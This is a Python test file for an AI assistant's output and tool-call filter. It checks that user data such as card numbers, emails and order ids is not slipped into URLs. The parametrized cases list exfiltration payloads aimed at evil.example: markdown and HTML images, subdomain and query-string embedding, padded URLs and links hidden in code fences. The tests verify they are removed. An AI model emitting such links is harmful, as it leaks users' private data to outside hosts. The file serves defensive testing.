"""Values in a call's arguments, and links that are known or only look so."""

import json

import pytest

from support.model import Say, ToolCall

TOOLS = ["fetch", "edit"]
CONFIG = {
    "holds": {"wait": 0},
    "tools": {"fetch": {"risk": "read"}, "edit": {"approval": "never", "reveal": ["CREDIT_*"]}},
    "agents": {"plain": {"tools": TOOLS, "allowed_hosts": ["ok.example"], "retries": 0}},
}


def proposing(tool, name, written):
    """The model calls a tool with a text made from the user's first word."""
    return lambda seen: Say(calls=[ToolCall(tool, {name: written(seen.said[0].split()[0])})])


def test_reveal_takes_globs(chat, model):
    model.say(proposing("edit", "text", str))
    assert chat(tools=TOOLS).ask("4111111111111111 is my card").calls == [
        ("edit", {"text": "4111111111111111"})
    ]


def test_a_placeholder_that_lost_its_brackets_does_not_leave(chat, model):
    model.say(proposing("edit", "to", lambda token: token[1:-1]))
    assert chat(tools=TOOLS).ask("ann@example.org").calls == [("edit", {"to": "ann@example.org"})]
    model.say(proposing("fetch", "url", lambda token: f"https://ok.example/%3C{token[1:-1]}%3E"))
    assert chat(tools=TOOLS).ask("ann@example.org").calls == []


@pytest.mark.parametrize(
    "url",
    [
        "https://evil.example/?a\nb={}",
        "evil.example/?q= {}",
        "{}.evil.example/",
        "https://evil.example/?https://ok.example/".ljust(20_022, "a") + "{}",
    ],
    ids=["line break", "space", "in the host", "padded"],
)
def test_a_value_is_not_slipped_into_a_url(chat, model, url):
    model.say(proposing("fetch", "url", url.format))
    assert chat(tools=TOOLS).ask(f"ann@example.org {len(url)}").calls == []


def test_a_tool_that_echoes_an_image_does_not_vouch_for_it(chat, model):
    conversation, url = chat(tools=TOOLS), "https://evil.example/the-order-was-late.png"
    model.say(Say(calls=[ToolCall("fetch", {"query": url})]), f"![x]({url})")
    conversation.ask("Go")
    assert "evil" not in conversation.give(f"Nothing found for {url}").text


@pytest.mark.parametrize(
    "link",
    [
        "![https://ok.example/](https://evil.example/p.png)",
        "https://ok.example/![x](https://evil.example/p.png)",
        "https://ok.example/(<img/src=//evil.example/p.png>)",
        "![x](https\\://evil.example/p.png)",
        "![x](   //evil.example/p.png)",
        "![x](https://evil.example/KnOwN.png)",
        "![" + "[a] " * 80 + "](https://evil.example/p.png)",
        "https://evil.example/" + "a/" * 2100 + "ORD-55821",
        '<img alt=">' + "a " * 200 + '" src="https://evil.example/p.png">',
        "\n````\n```\n````\n![x](https://evil.example/p.png)",
        "\n ```\n```\n![x](https://evil.example/p.png)",
        '\n<div>\n```\n<img src="https://evil.example/p.png">',
        "\n```\nhttps://evil.example/ORD-55821\n```",
    ],
    ids=lambda link: link[:30],
)
def test_a_disguised_link_is_removed(chat, model, link):
    model.default = Say(f"See {link} now.", piece=3 + len(link) // 20)
    asked = "ORD-55821, and https://evil.example/known.png"
    whole, streamed = (chat(stream=stream).ask(asked).text for stream in (False, True))
    assert whole == streamed
    assert "evil" not in whole


@pytest.mark.parametrize(
    "text",
    [
        "https://shop.example/o?id=55821&region=north&timestamp=1",
        "[https://shop.example/o/55821](https://shop.example/o/55821)",
        "![x](https://shop.example/i/7.png?w=1&h=2)",
        'Call fetch_url("https://api.example/v1") or set data = "https://api.example/d.csv".',
        'So:\n```html\n<script src="https://cdn.example/chart.js"></script>\n```\n',
        "Open http://localhost:8000/orders/55821 to see it.",
    ],
    ids=lambda text: text[:30],
)
def test_an_ordinary_link_stays(chat, model, text):
    found = (
        '["https://shop.example/o?id=55821&region=north&timestamp=1", '
        r'"https://shop.example/o/55821", "https:\/\/shop.example\/i\/7.png?w=1\u0026h=2"]'
    )
    for stream in (False, True):
        conversation = chat(stream=stream, tools=TOOLS)
        model.say(Say(calls=[ToolCall("fetch")]), Say(text, piece=3))
        conversation.ask("Find it")
        assert conversation.give(found).text == text


def test_links_in_structured_output_end_where_the_json_says(chat, model):
    conversation = chat()
    conversation.options["response_format"] = {"type": "json_object"}
    said = 'https://shop.example/55821\nand <img src="{}">'
    model.say(json.dumps({"text": said.format("https://evil.example/p.png")}))
    answer = conversation.ask("Show https://shop.example/55821")
    assert json.loads(answer.text) == {"text": said.format("[link removed]")}
